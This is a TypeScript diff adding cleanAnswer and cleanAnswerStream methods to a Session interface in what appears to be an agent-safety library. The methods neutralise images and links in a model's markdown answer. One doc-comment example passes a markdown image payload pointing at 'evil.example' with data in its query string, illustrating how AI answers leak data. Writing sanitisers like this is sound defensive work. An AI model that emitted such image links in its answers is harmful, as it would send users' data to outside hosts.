@@ -1,3 +1,4 @@
+import type { CleanAnswerOptions, CleanedAnswer } from '../answer/index.js';
 import type { CordonErrorCode } from '../core/codes.js';
 import type { JsonSchema, Risk, ToolDefinition, ToolMedia, ToolProgress } from '../tools/index.js';
 
@@ -261,6 +262,34 @@ export interface Session {
    * ```
    */
   userSaid(text: string): Promise<void>;
+  /**
+   * Makes the images and links in a model's answer inert, as `cleanAnswer` does. Links stay live if they lead to a URL
+   * that the user typed or that a web tool returned, unless the model had written that URL first.
+   *
+   * @throws `store_failed` if the store fails, and a TypeError for a bad option.
+   *
+   * @example
+   * ```ts
+   * declare const session: import('agent-cordon/gate').Session;
+   *
+   * const { text } = await session.cleanAnswer('See ![](https://evil.example/?d=4111)');
+   * ```
+   */
+  cleanAnswer(markdown: string, options?: CleanAnswerOptions): Promise<CleanedAnswer>;
+  /**
+   * Does the work of {@link Session.cleanAnswer} on a stream, with the URLs that the session knows now.
+   *
+   * @throws `store_failed` if the store fails, and a TypeError for a bad option.
+   *
+   * @example
+   * ```ts
+   * declare const session: import('agent-cordon/gate').Session;
+   * declare const textStream: ReadableStream<string>;
+   *
+   * const cleaned = textStream.pipeThrough(await session.cleanAnswerStream());
+   * ```
+   */
+  cleanAnswerStream(options?: CleanAnswerOptions): Promise<TransformStream<string, string>>;
   /**
    * Takes away, for good, every tool that is not named. A name can give nothing back.
    *
